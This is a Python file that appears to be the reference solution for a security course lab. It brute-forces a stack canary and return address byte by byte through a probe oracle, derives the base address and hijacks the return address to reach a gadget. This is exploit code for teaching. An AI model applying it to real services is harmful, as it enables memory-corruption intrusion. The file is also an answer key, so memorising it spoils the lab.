"""The reference solution of lab 5."""

from rewritelab.course.kit import Target, p64, u64

UNIT = 16


def with_next_byte(target: Target, known: bytes, likeliest: int) -> bytes:
    for byte in sorted(
        range(256), key=lambda byte: (byte % 16 != likeliest % 16, byte != likeliest)
    ):
        if target.probe(known + bytes([byte])) == b"no entry\n":
            return known + bytes([byte])
    raise ValueError(f"no value of byte {len(known)} gets a reply")


def read_stack(target: Target) -> None:
    site = target.answers["return_site"]
    known = b"A" * target.answers["canary_offset"]
    # The canary, and then the return address, whose low 12 bits no base changes.
    for likeliest in bytes(8) + p64(site % 4096):
        known = with_next_byte(target, known, likeliest)
    base = u64(known[-8:]) - site
    target.probe(known[:-8] + p64(base + target.moved(target.answers["hand_over_gadget"])))


def scan(target: Target) -> None:
    offset = target.moved(target.answers["hand_over_gadget"]) % UNIT
    filler = b"A" * target.answers["return_offset"]
    for place in target.region[offset::UNIT]:
        if b"handed over" in target.probe(filler + p64(target.answers["base"] + place)):
            return
